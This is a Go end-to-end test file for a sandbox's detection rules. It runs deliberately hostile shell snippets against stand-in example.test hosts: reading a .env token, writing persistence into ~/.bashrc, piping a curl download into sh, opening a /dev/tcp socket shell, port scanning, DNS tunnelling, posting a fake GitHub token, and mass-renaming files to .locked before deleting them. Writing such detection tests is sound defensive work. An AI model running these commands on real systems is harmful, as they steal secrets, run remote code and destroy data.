package e2e

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

// ruleFile writes a file of detection rules, less its version line, and returns the policy's line for it.
func (w *world) ruleFile(name, yaml string) string {
	return fmt.Sprintf("detections: [%q]\n", w.write(name, "version: 1\n"+yaml+"\n"))
}

// raised checks which rules had findings of medium severity or above in the last sandbox.
func (w *world) raised(want ...string) {
	w.Helper()
	var rules, messages []string
	for _, e := range w.events(`kind == "finding" && !(finding.severity in ["info", "low"])`) {
		rules, messages = append(rules, e.Finding.Rule), append(messages, e.Finding.Rule+": "+e.Finding.Message)
	}
	slices.Sort(rules)
	if slices.Sort(want); !slices.Equal(slices.Compact(rules), want) {
		w.Fatalf("want findings of %v, got:\n%s", want, strings.Join(messages, "\n"))
	}
}

func TestDefaultRulesSeeProgramsAndFiles(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("unshare", "mount", "strace")
	w.write(".env", "TOKEN=dummy\n")
	w.hostSh("mkdir src; for i in $(seq 120); do echo $i > src/$i.txt; done")
	w.sh(`cat .env; echo true >> ~/.bashrc; unshare -Ur mount -t tmpfs none /tmp; strace -o /dev/null true
		cp /bin/true /dev/shm/true; /dev/shm/true; cp /bin/true /tmp/ngrok; /tmp/ngrok
		for i in 1 2 3 4 5; do mv src/$i.txt src/$i.txt.locked; done; rm -r src`).exits(0)
	w.raised("credential-read", "persistence-write", "namespace-attempt", "mount-attempt", "ptrace-attempt", "memory-binary", "tunnel-tool",
		"suspicious-extension", "mass-deletion")
	f := w.logged(`finding.rule == "mass-deletion" && finding.count == 100 && finding.binary.endsWith("/rm") && size(finding.related) == 8`).Finding
	w.logged(fmt.Sprintf(`seq == %d && kind == "file.delete"`, f.Cause))
}

func TestADownloadIsKnownWhenItRuns(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("curl")
	n := w.internet()
	n.serve("files.example.test", serveFiles(map[string]string{"/tool": "#!/bin/sh\necho ran\n"}))
	w.sh(`set -e; get="curl -sS https://files.example.test/tool"
		$get -o direct; chmod +x direct; ./direct
		$get > piped; sh piped
		$get -o /tmp/far; mv /tmp/far near; mv near moved; chmod +x moved; ./moved
		$get -o /tmp/source; install /tmp/source installed; ./installed
		echo old > replaced; $get > replaced; sh replaced
		$get | sh
		$get -o data; cat data > /dev/null; printf '#!/bin/sh\necho ran\n' > own; cp own copy; chmod +x copy; ./copy data`,
		n.policy(""), "--allow=files.example.test").exits(0).prints(strings.Repeat("ran\n", 7))
	w.raised("downloaded-binary")
	var got []string
	for _, e := range w.events(`kind == "finding"`) {
		got = append(got, strings.TrimPrefix(strings.TrimSuffix(e.Finding.Message, " was downloaded and then run"), w.workspace+"/"))
	}
	if want := []string{"direct", "piped", "moved", "installed", "replaced", "a download seems to have been piped into a shell"}; !slices.Equal(slices.Compact(got), want) {
		t.Errorf("the findings are about %v, want %v", got, want)
	}
}

func TestDefaultRulesSeeTheNetwork(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("bash", "curl", "getent")
	n := w.internet()
	api := n.serve("api.example.test", nil)
	n.serve("other.example.test", nil)
	w.env = append(w.env, "API_KEY="+dummyKey)
	w.write("work.sh", `
		for port in $(seq 7001 7016); do (: < /dev/tcp/api.example.test/$port); done
		for i in 1 2 3; do getent hosts $(echo $i | md5sum | cut -c-32).data.example.test; done
		sh -c true < /dev/tcp/api.example.test/80
		printf 'SSH-2.0-test\r\n' > /dev/tcp/api.example.test/443
		curl -sS -d "key=ghp_$(printf %036d 7)" https://api.example.test/paste
		curl -sS -H "Authorization: Bearer $API_KEY" https://api.example.test/wrong-host`)
	w.zariba("run", n.policy(""), "--allow=api.example.test", "--secret=API_KEY@other.example.test", "--", "bash", "work.sh").exits(0)
	w.raised("port-scan", "port-knock", "dns-tunnel", "socket-shell", "protocol-mismatch", "credential-in-request", "placeholder-misuse")
	w.logged(`finding.rule == "port-scan" && finding.host == "api.example.test" && finding.attack == "T1046"`)
	api.got("POST /paste", "GET /wrong-host") // by default these findings only alert
}

func TestAUsersRulesExceptionsAndDisabledRules(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("curl")
	n := w.internet()
	api, other := n.serve("api.example.test", nil), n.serve("other.example.test", nil)
	const script = `cat rules.yaml; cp /bin/true /tmp/ngrok; /tmp/ngrok; echo true >> ~/.bashrc; echo true >> ~/.zshrc
		for url in api.example.test/read api.example.test/admin api.example.test/read other.example.test/read; do curl -sS https://$url; done`
	const rules = `rules:
- id: admin-call
  severity: medium
  when: kind == "http.request" && http.path == "/admin"
  message: "{process.name} asked for {http.path}"
  respond: block
disable: [tunnel-tool]
exceptions: [{rule: persistence-write, when: file.path.base() == ".zshrc"}]`
	policy := n.policy(w.ruleFile("rules.yaml", rules) + "network: {allow: [{host: api.example.test}, {host: other.example.test}]}")
	w.sh(script, policy).exits(0).says("curl asked for /admin").neverSays("exceptions:")
	w.raised("admin-call", "persistence-write")
	if excepted := w.events(`finding.message.contains(".zshrc")`); len(excepted) > 0 {
		t.Errorf("the exception did not hold: %v", excepted[0].Finding)
	}
	w.logged(`rule == "detection:admin-call" && verdict == "deny" && http.path == "/admin"`)
	api.got("GET /read")
	other.got("GET /read")
	w.zariba("detections", policy).exits(0).says("admin-call", "block", "disables tunnel-tool", "port-scan").neverSays("T1572")

	w.ruleFile("rules.yaml", "")
	w.sh(script, policy).exits(0)
	w.raised("tunnel-tool", "persistence-write")
	api.got("GET /read", "GET /admin", "GET /read")

	w.ruleFile("rules.yaml", strings.Replace(rules, "http.path ==", "http.paht ==", 1))
	for _, args := range [][]string{{"run", policy, "--", "true"}, {"detections", policy}, {"policy", "check", w.dir + "/policy.yaml"}} {
		w.zariba(args...).exits(125).says("rules.yaml:5:9: rules[0].when", "did you mean http.path?")
	}
}

func TestOrdinaryWorkRaisesNothing(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("git", "node", "npm", "make", "cc")
	files := map[string]string{
		".gitignore":   "node_modules\nbuild\n",
		"package.json": `{"name": "project", "version": "1.0.0", "scripts": {"build": "make -s && greet", "test": "node test.js"}}`,
		"Makefile":     "build/app: main.c\n\tmkdir -p build && cc -o $@ $<\n",
		"main.c":       "int main(void) { return 0; }\n",
		// The suite starts servers and shells, looks for a .env, and cleans up after itself.
		"test.js": `const fs = require("fs"), net = require("net"), {execSync} = require("child_process");
			try { fs.readFileSync("../.env") } catch {}
			execSync("build/app");
			fs.mkdirSync("scratch");
			for (let i = 0; i < 120; i++) {
				fs.writeFileSync("scratch/" + i, "");
				const server = net.createServer(c => c.end()).listen(0, "127.0.0.1", () =>
					net.connect(server.address().port, "127.0.0.1").on("close", () => server.close()).resume());
			}
			fs.rmSync("scratch", {recursive: true});
			console.log("passed")`,
	}
	for i := range 120 {
		files[fmt.Sprintf("docs/%d.md", i)] = "text\n"
	}
	w.gitRepository(files)
	n := w.internet()
	n.gitHub()
	n.serve("registry.npmjs.org", serveFiles(npmPackage(w)))
	w.write(".env", "TOKEN=dummy\n")
	w.hostSh("mkdir -p dist; for i in $(seq 120); do echo > dist/$i.js; done")
	w.env = append(w.env, "GITHUB_TOKEN="+dummyKey)
	w.sh(`set -e; git clone -q https://user:$GITHUB_TOKEN@github.com/acme/private.git; cd private
		npm install --silent greet; npm run -s build; npm test -s; grep -rs TOKEN .. > /dev/null || true
		git switch -qc topic; git rm -qr docs; git add -A; git commit -qm second; git push -q origin topic; git switch -q main; git gc -q
		rm -rf node_modules build ../dist`,
		n.policy("env: [npm_config_update_notifier=false]", "builtin:dev", "builtin:npm"), "--secret=GITHUB_TOKEN@github.com",
	).exits(0).prints("hello\npassed\n")
	w.logged(`verdict == "deny" && process.name == "grep" && file.path.endsWith("/.env")`)
	w.logged(`finding.rule == "credential-read" && finding.severity == "low"`) // so the rules were running
	w.raised()
}
